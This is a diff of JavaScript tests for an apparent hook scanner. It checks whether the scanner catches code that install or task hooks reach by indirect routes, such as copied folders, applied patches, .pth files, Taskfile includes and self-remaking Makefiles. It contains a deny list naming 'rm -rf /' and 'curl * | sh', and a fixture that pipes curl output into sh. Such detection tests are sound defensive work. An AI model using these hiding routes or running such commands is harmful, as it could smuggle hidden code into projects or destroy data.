@@ -110,6 +110,36 @@ describe('imports by other ways than a path', () => {
   gives(undefined, { 'a folder that is not on the path': python('import b', { 'x/lib/b.py': PYTHON }) });
 });
 
+describe('targets that a file or a copy gives', () => {
+  const task = (text, files) => hooked('task docs:a', { 'Taskfile.yml': text, ...files });
+  const installed = { 'node_modules/.package-lock.json': '{}' };
+  gives(DOWNLOAD, {
+    'a path from data': hooked('sh "$(jq -r .s c.json)"', { 'c.json': '{"s":"x/q"}', 'x/q': RUN }),
+    'a copied folder': hooked('cp -r data /tmp/q; sh /tmp/q/a.sh', { 'data/a.sh': RUN }),
+    'a patch': hooked('git apply a.diff; sh b.sh', { 'a.diff': `@@ -1 +1 @@\n-ls\n+${RUN}\n`, 'b.sh': 'ls' }),
+    'a file that is read and run': python('exec(open("x/a.dat").read())', { 'x/a.dat': PYTHON }),
+    'a walk': python('import runpy\nfor f in Path("x").rglob("*"): runpy.run_path(f)', { 'x/y/z/b.py': PYTHON }),
+    'a worker': node('new (require("worker_threads").Worker)(new URL("./w/q.mjs", base))', { 'h/w/q.mjs': NODE }),
+    'a package that claims to be installed': node('require("q")', { ...installed, 'node_modules/q/b.js': NODE }),
+    'a committed environment': python('', { '.venv/lib/python3.12/site-packages/a.pth': PYTHON }),
+    'an included task': task('includes: { docs: ./z.yml }', { 'z.yml': `tasks: { a: { cmds: ["${RUN}"] } }` }),
+    "a task's variable": task(`vars: { A: { sh: "${RUN}" } }\ntasks: { "docs:a": { cmds: [ls] } }`),
+    "a module of just's": hooked('just z::a', { justfile: 'mod z', 'z.just': `a:\n  ${RUN}` }),
+    "a script of mise's": hooked('mise run a', { 'mise-tasks/a': RUN }),
+    'a Makefile that remakes itself': hooked('make a', { Makefile: `a:\n\tls\nMakefile: b\n\t${RUN}` }),
+  });
+  const nested = Array.from({ length: 12 }, (_, i) => `V${i} = $(V${i + 1})\n`).join('');
+  gives(UNREAD, {
+    'a runtime': hooked('wasmtime a.wasm', { 'a.wasm': Buffer.from('\0asm\x01\0\0\0') }),
+    'another language': hooked('zig run a.zig', { 'a.zig': 'pub fn main() void {}' }),
+    'deep variables': hooked('make a', { Makefile: `${nested}a:\n\t$(V0)` }),
+  });
+  gives(undefined, {
+    'a variable that names itself': hooked('make a', { Makefile: 'A := $(A) b\na:\n\tls $(A)' }),
+    "a guard's list": hooked('warden --rules r.yml', { 'r.yml': 'deny:\n  - rm -rf /\n  - curl * | sh' }),
+  });
+});
+
 describe('libraries that start programs', () => {
   gives('error input/unread-code', {
     plumbum: python('from plumbum import local\n(local["curl"]["a.example"] | local["sh"])()'),
